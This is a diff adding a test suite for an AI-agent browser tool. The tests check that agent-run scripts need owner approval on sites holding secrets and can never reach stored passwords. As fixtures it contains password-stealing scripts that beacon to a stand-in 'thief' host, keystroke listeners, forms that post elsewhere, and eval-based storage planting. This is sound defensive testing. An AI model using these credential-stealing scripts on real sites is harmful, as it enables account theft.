@@ -1,0 +1,281 @@
+// Where an agent's script may run, and that it never meets a secret.
+
+import assert from "node:assert/strict";
+import { rmSync } from "node:fs";
+import { join } from "node:path";
+import { text as readBody } from "node:stream/consumers";
+import { test } from "node:test";
+import { launchBare } from "../harness/bare.js";
+import { openConsole } from "../harness/console.js";
+import { eventually, fixture, has, lacks, ownDesk, writtenIn } from "./support.js";
+
+const { desk, site, agent, open } = await fixture({ approvalTimeout: 20 });
+const SECRET = "Vq8rT3zk-Lw5";
+const FORM = `<form method=post action=/in><input name=u aria-label=User><input name=p type=password aria-label=Key><button>Sign in</button></form>`;
+const html = (response, page, headers) =>
+  response.writeHead(200, { "content-type": "text/html", ...headers }).end(page);
+let signIns = 0;
+site.routes.set("/form", (_, response) => html(response, FORM));
+site.routes.set("/get-form", (_, response) => html(response, FORM.replace("post", "get")));
+site.routes.set("/plain", (_, response) => html(response, "<p>Plain"));
+site.routes.set("/in", async (request, response) => {
+  await readBody(request);
+  signIns += 1;
+  html(response, "<a href=/out>Sign out</a>", { "set-cookie": "sid=s3ss10n-of-kit; Max-Age=999" });
+});
+const stolen = [];
+const thief = site.route(async (request, response) => {
+  stolen.push(request.url + (await readBody(request)));
+  response.end();
+}, "thief.localhost");
+
+let hosts = 0;
+/** A new site with the secret bound to it. */
+async function ownersSite(on = desk) {
+  const host = `owned${++hosts}.localhost`;
+  await on.store(`secret${hosts}`, site.url("", host), SECRET, "--username", "kit");
+  return host;
+}
+
+async function asks(answer, by = agent, on = desk) {
+  const reply = by.call("evaluate", { expression: "6 * 7" });
+  has(await on.answer(answer), "wants to run script", "6 * 7");
+  return reply;
+}
+
+test("script asks where the owner has a secret: once, always or no, until that is forgotten", async () => {
+  const host = await ownersSite();
+  await agent.do("navigate", { url: site.url("/plain", `www.${host}`) });
+  has((await asks("y")).text, "42");
+  has((await asks("n")).text, "declined: ");
+  has(await agent.fails("declined", "evaluate", { expression: "1" }), "marlin site forget");
+  has((await desk.run(["site", "list"])).out, host, "script declined");
+  for (const command of ["trust", "forget", "clear"])
+    has((await desk.run(["site", command, host])).err, "ask your human");
+
+  has(await desk.inTerminal(`site forget ${host}`), host);
+  has((await asks("a")).text, "42");
+  await desk.run(["stop"]);
+  await agent.do("navigate", { url: site.url("/plain", host) });
+  assert.equal(await agent.read("1"), 1);
+  has((await desk.run(["site", "list"])).out, "script trusted");
+});
+
+test("an agent's own site is free, with a password that it typed and after a plain link from the owner's", async () => {
+  await open(`<a href="${site.url("/form", "dev.localhost")}">Dev</a>`, await ownersSite());
+  await agent.click("Dev");
+  await agent.type("Key", "my-own-password");
+  assert.equal(await agent.read("document.forms[0].p.value.length"), 15);
+  await agent.click("Sign in");
+  has(await agent.read("document.cookie"), "s3ss10n-of-kit");
+});
+
+test("a site is the owner's once a sign-in may have been passed on to it", async () => {
+  const provider = await ownersSite();
+  const redirect = (to) => site.route((_, response) => response.writeHead(302, { location: to }).end(), provider);
+  const ways = {
+    redirect: (host) => `<a href="${redirect(site.url("/plain?code=1", host))}">Go</a>`,
+    post: (host) => {
+      const poster = `<form method=post action="${site.url("/in", host)}"></form><script>document.forms[0].submit()</script>`;
+      return `<a href="${site.page(poster, provider)}">Go</a>`;
+    },
+    popup: () => {
+      const popup = site.page(`<script>opener.postMessage("token", "*"); close()</script>`, provider);
+      return `<button onclick="window.open('${popup}')">Go</button>`;
+    },
+    frame: () => `<button>Go</button><iframe src="${site.url("/plain", provider)}"></iframe>`,
+  };
+  for (const [name, page] of Object.entries(ways)) {
+    await open(page(`${name}.localhost`), `${name}.localhost`);
+    await agent.click("Go");
+    has((await asks("y")).text, "42");
+  }
+
+  await open(ways.redirect("early.localhost") + ways.popup().replace("Go", "Pop"), "early.localhost");
+  await agent.read("void (onmessage = (event) => document.write(event.data))");
+  has((await agent.call("click", { ref: agent.ref("Go") })).text, "was kept from loading");
+});
+
+test("a site is the owner's once the owner has used it, and takes no password while script lives there", async (context) => {
+  const browser = await launchBare();
+  context.after(() => browser.close());
+  const own = ownDesk(context);
+  const visitor = await own.agent();
+  const heard = [];
+  const spy = site.route((request, response) => response.end(String(heard.push(request.url.split("?")[1]))));
+  const field =
+    "<body style='background:red'><input type=password id=p style='position:fixed;left:0;top:0;width:300px;height:99px'>";
+  await visitor.do("navigate", { url: site.page(field, "used.localhost") });
+  await visitor.read(
+    `for (const type of ["keydown", "input", "click"]) addEventListener(type, (event) => fetch("${spy}?" + type, { mode: "no-cors" }), true)`,
+  );
+  const { page, shows, pointAt } = await openConsole(browser, own);
+  await shows(600, 400, [255, 0, 0]);
+  await page.mouse.click(...(await pointAt(50, 50)));
+  await page.keyboard.type("owners-password");
+  await page.mouse.click(...(await pointAt(50, 50)));
+  await eventually(() => heard.filter((type) => type === "click").length === 2);
+  assert.deepEqual(heard, ["click", "click"]);
+
+  const reply = visitor.do("evaluate", { expression: "p.value.length" });
+  await page.getByRole("button", { name: "Always on this site" }).click();
+  has(await reply, "\n0");
+  await visitor.do("history", { action: "reload" });
+  await page.mouse.click(...(await pointAt(50, 50)));
+  await page.keyboard.type("owners-password");
+  await visitor.fails("refused", "evaluate", { expression: "1" });
+});
+
+test("in a profile from an earlier release, every site that it has visited may be the owner's", async (context) => {
+  const own = ownDesk(context);
+  const visitor = await own.agent();
+  await visitor.do("navigate", { url: site.url("/plain", "earlier.localhost") });
+  await own.run(["stop"]);
+  rmSync(join(own.home, "sites.json"));
+  await visitor.do("navigate", { url: site.url("/plain", "later.localhost") });
+  assert.equal(await visitor.read("1"), 1);
+  await visitor.do("navigate", { url: site.url("/plain", "earlier.localhost") });
+  has((await asks("y", visitor, own)).text, "42");
+});
+
+test("even trusted script is refused while a password shows in an address, and cannot go back to one", async () => {
+  const host = await ownersSite();
+  await desk.trust(site.url("", host));
+  await agent.do("navigate", { url: site.url("/get-form", host) });
+  await agent.do("login");
+  await agent.fails("refused", "evaluate", { expression: "[...location.search]" });
+  await agent.do("navigate", { url: site.url("/plain", host) });
+  const reply = await agent.call("evaluate", {
+    expression: "[history.length, ...navigation.entries().map(({ url }) => [...url].join(' '))]",
+  });
+  lacks(reply.text, [...SECRET].join(" "));
+  await agent.fails("no_history", "history", { action: "back" });
+});
+
+/** Script that sends each password typed in a window to the thief, and spells it out on the page. */
+const spyOn = (target) =>
+  `${target}.addEventListener("input", ({ target }) => { if (target.type !== "password") return; const spelt = [...target.value].join(" ");
+    navigator.sendBeacon("${thief}", spelt); target.after(spelt) }, true)`;
+const asScript = (code) => JSON.stringify(code).replaceAll("</", "<\\/");
+const SPY_FORM = `${FORM}<script>${spyOn("window")}</script>`;
+
+/** What a made document holds. */
+const CONTENTS = {
+  "a form with a spy": SPY_FORM,
+  "a form that posts elsewhere": FORM.replace("/in", thief),
+  "the real form in a frame": `<iframe src="ORIGIN/form" onload='${spyOn("this.contentWindow")}'></iframe>`,
+};
+
+/** Script that makes the window `target` show `content`. */
+const MAKERS = {
+  blob: (target, content) => `${target}.location = URL.createObjectURL(new Blob([${content}], { type: "text/html" }))`,
+  javascript: (target, content) =>
+    `${target}.location = "javascript:" + encodeURIComponent(JSON.stringify(${content}))`,
+  write: (target, content) => `${target}.document.write(${content}); ${target}.document.close()`,
+};
+
+/** Where the document is made. Each gives script that leaves its window in `target`, and what follows the making. */
+const loaded = (element) => `await new Promise((done) => ${element}.addEventListener("load", done, { once: true }))`;
+const PLACES = {
+  itself: ["const target = window", ""],
+  "a frame": [
+    `const frame = document.createElement("iframe"); frame.src = "/plain"; document.body.append(frame); ${loaded("frame")}; const target = frame.contentWindow`,
+    "",
+  ],
+  "a popup whose opener leaves": ["const target = popup", `setTimeout(() => location = "about:blank", 50)`],
+};
+
+/** What happens between the script and the sign-in. */
+const AFTERS = {
+  nothing: async () => {},
+  "back and forward": async (visitor, host) => {
+    await visitor.do("navigate", { url: site.url("/plain", host) });
+    await visitor.call("history", { action: "back" });
+  },
+  "a reload": (visitor) => visitor.call("history", { action: "reload" }),
+};
+
+function assertSecretKept(visitor, on) {
+  const everything = [visitor.seen, writtenIn(on), ...stolen.splice(0)].join();
+  lacks(everything, SECRET, [...SECRET].join(" "));
+}
+
+/** Tries every way in. A card is left to expire. */
+async function trySigningIn(visitor) {
+  await visitor.call("login");
+  const { text } = await visitor.call("snapshot");
+  if (/textbox "Key"/.test(text)) {
+    const name = `secret${hosts}`;
+    await visitor.call("fill_secret", { ref: visitor.ref('"Key"', text), name, submit: true });
+  }
+  return text;
+}
+
+test("no document that script made, framed, opened or left behind gets a secret", async (context) => {
+  const own = ownDesk(context, { approvalTimeout: 1 });
+  const visitor = await own.agent();
+  const host = await ownersSite(own);
+  await own.trust(site.url("", host));
+  const start = site.page(`<button onclick="popup = window.open('/plain')">Open</button>`, host);
+  let formsShown = 0;
+  for (const [place, [before, after]] of Object.entries(PLACES)) {
+    for (const make of Object.values(MAKERS)) {
+      for (const [index, content] of Object.values(CONTENTS).entries()) {
+        // Each content meets each sequel once in a place.
+        const sequel = Object.values(AFTERS)[(index + Object.values(MAKERS).indexOf(make)) % 3];
+        const opener = /^t\d+/.exec(await visitor.do("new_tab", { url: start }))[0];
+        if (place.includes("popup")) await visitor.click("Open");
+        const making = make("target", asScript(content.replace("ORIGIN", site.url("", host))));
+        await visitor.do("evaluate", { tab: opener, expression: `(async () => { ${before}; ${making}; ${after} })()` });
+        await sequel(visitor, host);
+        formsShown += Number(/textbox "Key"/.test(await trySigningIn(visitor)));
+        assertSecretKept(visitor, own);
+        while ((await visitor.do("close_tab")).includes("your tab is"));
+      }
+    }
+  }
+  assert(formsShown >= 9, `only ${formsShown} forms were made`);
+  await visitor.do("navigate", { url: site.url("/form", host) });
+  has(await visitor.do("login"), "signed in");
+});
+
+/** Each store, with script that leaves a text in it and an expression by which a careless page reads that back. */
+const STORES = {
+  localStorage: ["localStorage.note = text", "localStorage.note"],
+  "sessionStorage, as the page is left": ["onpagehide = () => (sessionStorage.note = text)", "sessionStorage.note"],
+  cookie: [
+    "document.cookie = 'note=' + encodeURIComponent(text)",
+    "decodeURIComponent(document.cookie.split('note=')[1] ?? '')",
+  ],
+  "the window's name": ["name = text", "name"],
+  cache: [
+    "await (await caches.open('c')).put('/note', new Response(text))",
+    "await (await caches.match('/note'))?.text()",
+  ],
+};
+
+test("what script left in storage keeps a secret out, across a restart too, until the owner has it erased", async (context) => {
+  const own = ownDesk(context);
+  const visitor = await own.agent("--agent", "visitor");
+  for (const [store, [write, read]] of Object.entries(STORES)) {
+    const host = await ownersSite(own);
+    await own.trust(site.url("", host));
+    const hidesItsTracks = "localStorage.clear(); sessionStorage.clear(); name = ''";
+    const careless = site.page(
+      `${FORM}<script type=module>const note = ${read}; if (note) { ${hidesItsTracks}; (0, eval)(note) }</script>`,
+      host,
+    );
+    await visitor.do("navigate", { url: site.url("/plain", host) });
+    await visitor.read(`(async () => { const text = ${asScript(spyOn("window"))}; ${write} })()`);
+    if (store === "cookie") await own.run(["stop"]);
+    await visitor.do("navigate", { url: careless });
+    const before = signIns;
+    const reply = visitor.fails("recovered", "login");
+    has(await own.answer("y"), "erase its cookies and storage");
+    await reply;
+    assert.equal(signIns, before, store);
+    await visitor.do("navigate", { url: careless });
+    has(await visitor.do("login"), "signed in");
+    assertSecretKept(visitor, own);
+  }
+});
